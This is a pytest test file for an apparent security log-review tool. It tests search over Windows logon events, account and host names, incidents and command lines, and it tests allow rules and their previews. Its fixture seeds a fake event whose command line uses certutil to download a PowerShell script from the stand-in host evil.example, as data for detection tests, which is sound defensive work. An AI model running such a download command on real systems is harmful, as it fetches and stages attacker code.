"""Finding things as people type them, and allowing them."""

import pytest

from tests.support.pages import client, downloaded, items
from tests.support.site import cli
from tests.support.writers import forms, logs


@pytest.fixture
def ann(site):
    """Day 4 has Windows' names, and one logon from an address whose host is known."""
    at = "2025-01-04T09:00:00Z"
    kerberos = {"AuthenticationPackageName": "Kerberos"}
    events = [
        logs.logon("U178", "C119", "srv1", at, IpAddress="10.0.0.9"),
        logs.logon("WS1$", "-", "srv1", at, **kerberos),
        logs.logon("U534", "-", "srv1", at, **kerberos),
        logs.logon("ghost", "C119", "srv1", at, id=4625, IpAddress="10.0.0.9"),
        forms.start("U178", command="certutil -urlcache http://evil.example/a.ps1", time=at),
    ]
    (site.inbox / "windows.xml").write_text(logs.CONTAINERS["xml"](events))
    # No allow rule for a program hides a severe match, which test_matches.py checks.
    site.configure(review={"budget": 4}, sigma={"starter": False})
    site.drop(4)
    site.drop(5, *(("remote_logon", f"U{n}", "NTLM/Network", "C9", "S2", 1) for n in (0, 1, 3)))
    site.run(4)
    site.run(5)
    return client(site, "ann")


def found(browser, text, *kinds):
    assert browser.get("/search", params={"q": text}).status_code == 200
    return {line["text"] for line in downloaded(browser, "/search", q=text) if line["kind"] in kinds}


def test_one_search_finds_names_techniques_notes_and_command_lines(site, ann):
    for typed in (r"CORP\U178", "u178@CORP.local", "U178"):
        assert found(ann, typed, "name") == {"u178@corp"}
        assert "u178@corp logged on to srv1 from c119" in found(ann, typed, "event")
    assert found(ann, "SRV1.corp.local", "name") == {"srv1"}
    assert found(ann, "c1", "name") == {"C1"} and found(ann, "c1*", "name") == {"C1", "C10", "C11", "c119"}
    assert not any("c119" in text for text in found(ann, "c1", "event", "row", "incident"))
    assert found(ann, "ws1 u534", "event") == {"u534@corp logged on to srv1 from 10.0.0.7"}
    assert found(ann, r"CORP\ghost", "event") == {"ghost@corp failed to log on to srv1 from c119"}
    assert found(ann, "t1078", "incident") == {"3 accounts were used from C9"}
    for typed in ("evil.example", '"certutil -urlcache"', "URLCACHE a.ps1", "*cache"):
        assert found(ann, typed, "command line") == {"certutil -urlcache http://evil.example/a.ps1"}, typed
    assert not found(ann, "cache", "command line")

    site.sql("UPDATE review SET note = 'See INC-4711' WHERE day = '2025-01-05' AND rank = 1")
    case = ann.post(f"/incidents/{site.value('SELECT max(id) FROM incidents')}/case", data={"case": "new"}).url.path
    ann.post(case, data={"version": 0, "state": "open", "title": "Kiosk", "note": "also inc-4711"})
    assert len(found(ann, "inc-4711", "row")) == 1 and found(ann, "inc-4711", "case") == {"Kiosk"}
    for odd in ("%", "_", "\\", "(", '"', "*", "a**b", "[[:x", "é\n"):
        found(ann, odd)


def test_a_days_filters_take_the_same_names(ann):
    def count(text):
        return len(items(ann, f"/days/2025-01-04/events?q={text}"))

    assert (count("c1"), count("c1*"), count("CORP%5CU178"), count("ws1")) == (4, 14, 2, 1)


@pytest.mark.parametrize(
    "typed, stored",
    [
        (r"user=CORP\U534", "u534@corp"),
        ("user=U534", "u534@corp"),
        (r"user=CORP\U53*", "u53*@corp"),
        ("source=WS1.corp.local", "ws1"),
        ("source=10.0.0.7", "10.0.0.7"),
        ("process=CMD.EXE", r"c:\windows\cmd.exe"),
    ],
)
def test_a_rule_takes_names_as_typed_and_hides_what_its_preview_showed(site, ann, typed, stored):
    command = "review", "allow", typed, "--reason", "known", "--until", "2030-01-01"
    assert "it matches 1 event in 1 row" in cli(*command, "--dry-run").output and not site.sql("TABLE rules")
    cli(*command)
    site.run(4)
    assert site.sql("SELECT patterns, hidden_tuples FROM reporting.allow_rules") == [({typed.split("=")[0]: stored}, 1)]


def test_the_page_shows_what_a_rule_would_have_hidden_before_it_is_saved(site, ann):
    site.sql("UPDATE review SET verdict = 'malicious' WHERE day = '2025-01-05' AND rank = 1")
    rule = {"field": ["user", "source"], "pattern": ["", "c9"], "reason": "a kiosk"}
    page = ann.get("/rules/preview", params=rule).text
    assert "3 listed rows: 3 in incidents of high or medium severity, and 1 judged malicious" in page
    assert "Save this rule" in page and not site.sql("TABLE rules")
    assert "has had a name like" in ann.get("/rules/preview", params=rule | {"pattern": ["", "c99"]}).text
    assert "without its domain" in ann.get("/rules/preview", params=rule | {"pattern": ["U1", "*.corp.local"]}).text
